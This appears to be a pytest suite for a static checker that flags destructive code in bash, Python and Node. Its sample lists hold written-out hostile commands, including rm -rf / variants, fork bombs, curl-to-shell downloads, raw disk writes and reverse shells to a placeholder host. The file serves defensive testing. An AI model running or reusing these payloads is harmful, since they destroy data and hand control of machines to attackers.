"""The samples here are only ever text. Nothing runs them."""

import json
import re
import subprocess
import sys
import time
import timeit
import warnings

import pytest
from hypothesis import given, settings, strategies

import hutch
from hutch import Rule

FLAGGED = {
    "bash": {
        "delete-root": [
            "rm -rf /",
            "rm -fr /*",
            "rm -r -f -- //",
            "/bin/rm --recursive --no-preserve-root /usr/../",
            "\\rm -R ~",
            'rm -rf "$HOME"/',
            "rm -rf ${HOME}/*",
            "r''m -rf '/etc'",
            "A=1 timeout -k 1 5 nice -n 3 rm -rf /",
            "if true; then rm -rf /; fi",
            "case $1 in a) rm -rf / ;; esac",
            'echo "$(rm -rf /)"',
            "echo `rm -rf /`",
            "x=$(( $(rm -rf /) + 1 ))",
            "bash -ec 'cd x && rm -rf /'",
            "eval rm -rf /",
            "sh <<< 'rm -rf /'",
            "find / -type f -delete",
            "python3 -c 'import shutil; shutil.rmtree(\"/\")'",
        ],
        "privilege": ["sudo ls", "ls | sudo -u bob tee x", "su -", "env doas id"],
        "fork-bomb": [":(){ :|:& };:", "bomb () { bomb | bomb & }", "function f { f & f; }"],
        "download-and-run": [
            "curl -fsSL https://example.org/i | sh",
            "wget -qO- example.org | tee log | bash -s -- --yes",
            "curl example.org | python3 -",
            'sh -c "$(curl example.org)"',
            "bash <(curl example.org)",
            'eval "$(wget -O- example.org)"',
        ],
        "device-write": [
            "dd if=/dev/zero of=/dev/sda",
            "echo x >/dev/nvme0n1",
            "mkfs.ext4 /dev/vdb1",
            "cat x | tee /dev/sdb",
        ],
        "system-permissions": ["chmod -R 777 /"],
        "shutdown": ["reboot", "kill -9 -1"],
        "reverse-shell": ["bash -i >& /dev/tcp/example.org/1 0>&1", "nc -e /bin/sh example.org 1"],
    },
    "python": {
        "delete-root": [
            "import shutil; shutil.rmtree('/')",
            "from shutil import rmtree as clean; clean(path='/usr')",
            "shutil.rmtree(os.path.expanduser('~'))",
            "from pathlib import Path; shutil.rmtree(Path.home())",
            "import os as o; o.system('rm -rf /')",
            "__import__('os').popen('rm -rf ' + '/')",
            "command = 'rm -rf /'; subprocess.run(command, shell=True)",
            "subprocess.check_call(['rm', '-rf', '/'])",
            "subprocess.run('rm -rf /'.split())",
            "subprocess.Popen(['sh', '-c', f'echo {x}; rm -rf /'])",
            "await asyncio.create_subprocess_exec('rm', '-r', '/')",
            "exec('import shutil; shutil.rmtree(\"/\")')",
        ],
        "privilege": ["os.execvp('sudo', ['sudo', 'id'])", "os.setuid(0)"],
        "fork-bomb": ["while True: os.fork()"],
        "download-and-run": [
            "exec(urllib.request.urlopen(url).read())",
            "reply = requests.get(url); code = reply.text; exec(code)",
            "os.system(f'curl {url} | sh')",
        ],
        "device-write": ["open('/dev/sda', 'wb')", "pathlib.Path('/dev/sda').write_bytes(b'')"],
        "shutdown": ["os.kill(-1, 9)"],
    },
    "node": {
        "delete-root": [
            "require('fs').rmSync('/', {recursive: true})",
            "await fs.promises.rm(os.homedir(), {recursive: true})",
            'require("node:child_process").execSync("rm -rf /")',
            "exec(`echo ${f({a: 1})}; rm -rf /`)",
            "`${cp?.execSync('rm -rf \\x2f')}`",
            "const quote = /['\"]/; spawn('rm', ['-rf', '/'])",
        ],
        "privilege": ["execFile('sudo', ['id'])"],
        "fork-bomb": ["while (true) { fork(__filename) }", "for (;;) cp.fork(__filename)"],
        "download-and-run": ["eval(await (await fetch(url)).text())"],
        "device-write": ["fs.writeFileSync('/dev/sda', data)"],
    },
}

HARMLESS = {
    "bash": [
        "# sudo rm -rf /",
        "echo 'rm -rf /; sudo x' \"a | sudo b\" sudo # ; reboot",
        "cat > notes <<'END'\nsudo rm -rf /\nEND",
        "rm -rf /tmp/build ./* ~/.cache/x $(pwd)/",
        "curl example.org | python -m json.tool",
        "curl example.org | python -c 'import sys'; sh build.sh",
        'sh run.sh "$(curl example.org)"',
        "dd if=/dev/sda of=/dev/null 2>/dev/stderr",
        "find / -name '*.pyc' -delete",
        "command -v sudo",
        'python -c "print($count)"',
        "walk() { walk a; }; walk | less &",
        "kill -1 123",
        "words=(sudo reboot)",
        "case $1 in\n  start) ls ;;\n  reboot|halt) ls ;;\nesac",
        "",
    ],
    "python": [
        "# os.system('rm -rf /')",
        "'''sudo rm -rf /'''\nprint('shutil.rmtree(\"/\")')",
        "shutil.rmtree(f'/{name}'); shutil.rmtree('/tmp/x'); os.system('rm -rf /' + name)",
        "subprocess.run(['echo', 'a; sudo rm -rf /'])",
        "open('/dev/sda', 'rb')",
        "while True:\n    if os.fork() == 0:\n        os._exit(0)",
        "eval('1 +')",
        "text = requests.get(url).text\nexec('1')",
    ],
    "node": [
        "// execSync('rm -rf /')\n/* execSync('sudo x') */",
        "console.log(\"execSync('rm -rf /')\", `execSync('sudo x')`)",
        "/sudo/.exec('sudo x')",
        "fs.rmSync('/' + name); fs.rmSync(`/${name}`); fs.rmSync(`${name}/`)",
        "for (;;) tick(); fork('worker.js')",
    ],
}


def found(code, language="python", **options):
    return [(issue.rule, issue.line) for issue in hutch.validate(code, language, **options).issues]


@pytest.mark.parametrize(
    ("language", "rule", "code"),
    [(lang, rule, code) for lang in FLAGGED for rule, all in FLAGGED[lang].items() for code in all],
)
def test_destructive_code_is_flagged_by_its_rule_and_line(language, rule, code):
    assert found(f"\n\n{code}\n", language) == [(rule, 3)]
    assert not hutch.validate(code, language).safe


@pytest.mark.parametrize(("language", "code"), [(n, c) for n in HARMLESS for c in HARMLESS[n]])
def test_comments_strings_and_everyday_code_are_no_findings(language, code):
    assert found(code, language) == []
    assert hutch.validate(code, language).safe


def test_lines_are_counted_through_quotes_documents_and_continuations():
    script = "echo 'a\nb' \\\n c $((1 << 2))\npython <<-END\n\tx = 1\n\tos.setuid(0)\n\tEND\nreboot"
    assert found(script, "sh") == [("privilege", 6), ("shutdown", 8)]
    assert found("\ufeff" + script.replace("\n", "\r\n"), "sh") == found(script, "sh")
    assert found("/*\n*/ `\n`\nexec('sudo x')", "typescript") == [("privilege", 4)]
    assert found("x = 1\nos.system('ls\\n\\nsudo x')") == [("privilege", 2)]


@pytest.mark.parametrize(
    ("language", "code", "reason"),
    [
        ("python", "def (", "not valid Python"),
        ("python", "-" * 100_000 + "1", "nested too deeply"),
        pytest.param(
            *("python", "a" + ".b" * 100_000, "nested too deeply"),
            marks=pytest.mark.skipif(sys.version_info >= (3, 14), reason="this Python can read it"),
        ),
        ("python", f"a = '{'x' * 9999}'\n" + "os.system(a)\n" * 9999, "too much text"),
        ("bash", "$(" * 1000, "nested too deeply"),
        ("bash", "cat <<END\nEND \nreboot", "never meets its end"),
        ("bash", "eval " * 1000, "code within code"),
        ("bash", "#" * 2**21, "longer than"),
        ("bash", "reboot".encode("utf-16").decode(errors="replace"), "UTF-16"),
    ],
    ids=lambda value: ascii(value[:12]),
)
def test_code_that_cannot_be_read_is_not_called_safe(language, code, reason):
    (issue,) = hutch.validate(code, language).issues
    assert issue.rule == "unchecked"
    assert reason in issue.message


def test_code_that_multiplies_itself_is_cut_short():
    code = "pass"
    for _ in range(4):
        code = f"a = {code!r}\n" + "exec(a)\n" * 40
    assert {rule for rule, _ in found(code)} == {"unchecked"}


def test_checking_python_warns_of_nothing():
    with warnings.catch_warnings(action="error"):
        assert found(r"x = '\d'") == []


def test_callers_add_rules_for_commands_calls_and_patterns():
    rules = [
        Rule("push", "leave pushing to people", command="git push"),
        Rule("force", "no force", command=lambda words: "--force" in words),
        Rule("sockets", "no sockets", call="socket.*", languages=["python"]),
        Rule("key", "holds a key", pattern=r"AKIA\w+"),
    ]
    code = "from socket import socket as s\ns()\nos.system('/bin/git push --force')\n# AKIA1"
    assert found(code, rules=rules) == [("sockets", 2), ("force", 3), ("push", 3), ("key", 4)]
    assert found("socket.on(); exec('git pull'); exec('sudo x')", "js", rules=rules) == [
        ("privilege", 1)
    ]
    assert hutch.validate("//AKIA1", "c", rules=rules).issues == [
        hutch.Issue("key", 1, "holds a key")
    ]


@pytest.mark.parametrize(
    ("attempt", "message"),
    [
        (lambda: hutch.validate(b"x"), "code must be text"),
        (lambda: hutch.validate("x", "pyton"), "did you mean 'python'"),
        (lambda: hutch.validate("x", "c"), "no rules for c"),
        (lambda: hutch.validate("x", rules=["sudo"]), "list of hutch.Rule"),
        (lambda: Rule("a", "b"), "can match nothing"),
        (lambda: Rule("a", "b", pattern="("), "bad pattern"),
        (lambda: Rule("a", "b", command=["git"]), "needs text"),
    ],
)
def test_bad_arguments_name_the_cause(attempt, message):
    with pytest.raises(hutch.PolicyError, match=message):
        attempt()


REPEATED = {
    "bash": ["a|", "curl|sh;", "(", "((a", "( ", "'", '"$', "1", "cat <<a ", "sudo ", "f(){ ", "`"],
    "node": ["(", "a.", "a.b(", "/[", "`${", "/*", "exec(", "exec('a',[", "for(;;)", "'\\"],
    "python": ["a=b\n", "exec(requests.get(u))\n", "os.system(a+'b')\n", "while 1: os.fork()\n"],
}


@pytest.mark.parametrize(("language", "unit"), [(n, u) for n in REPEATED for u in REPEATED[n]])
def test_time_grows_in_step_with_the_input(language, unit):
    def seconds(size):
        code = unit * (size // len(unit))
        # timeit turns the collector off, whose work depends on what other tests have left.
        return timeit.timeit(
            lambda: hutch.validate(code, language), timer=time.thread_time, number=1
        )

    assert seconds(32_000) < 16 * 5 * seconds(2000) + 0.1  # a square would be 16 * 16


PIECES = [*"'\"`$(){}[]<>|&;\\/#\n =,.-*", "<<", "rm", "sh", "-c", "eval", "exec", "find", "case"]


@settings(max_examples=300, deadline=None)
@given(strategies.lists(strategies.sampled_from([*PIECES, "\ud800"]), max_size=30).map("".join))
def test_any_text_gets_an_answer_about_lines_that_it_has(code):
    for language in FLAGGED:
        assert all(1 <= line <= code.count("\n") + 1 for _, line in found(code, language))


def check(*words, stdin=b"", cwd=None):
    command = [sys.executable, "-m", "hutch", "check", *words]
    done = subprocess.run(command, input=stdin, capture_output=True, cwd=cwd)
    return done.returncode, done.stdout.decode(), done.stderr.decode()


def test_check_prints_each_finding_and_exits_with_one(tmp_path):
    (tmp_path / "fine.js").write_text("console.log(1)")
    (tmp_path / "a\x1b.sh").write_bytes(b"\xef\xbb\xbfls\r\nreboot\r\n")
    (tmp_path / "old.py").write_bytes(b"# coding: latin-1\n'\xe9'\nos.setuid(0)")
    assert check("fine.js", cwd=tmp_path) == (0, "", "")
    status, output, _ = check("fine.js", "a\x1b.sh", "old.py", cwd=tmp_path)
    assert status == 1
    assert re.fullmatch(r"a\\x1b.sh:2: shutdown: .+\nold.py:3: privilege: .+\n", output)


def test_check_reads_stdin_and_prints_json():
    status, output, _ = check("-", "--language", "sh", "--json", stdin=b"sudo ls")
    report = json.loads(output)
    assert (status, report["file"], report["safe"]) == (1, "-", False)
    assert [(each["rule"], each["line"]) for each in report["issues"]] == [("privilege", 1)]


@pytest.mark.parametrize(
    ("words", "message"),
    [([], "give either"), (["b.py"], "does not exist"), (["."], "folder"), (["a.py"], "as UTF-8")],
)
def test_check_tells_its_own_failure_from_a_finding(tmp_path, words, message):
    (tmp_path / "a.py").write_text("print(1)", encoding="utf-16")
    status, output, error = check(*words, cwd=tmp_path)
    assert (status, output, error.count("\n")) == (125, "", 1)
    assert message in error
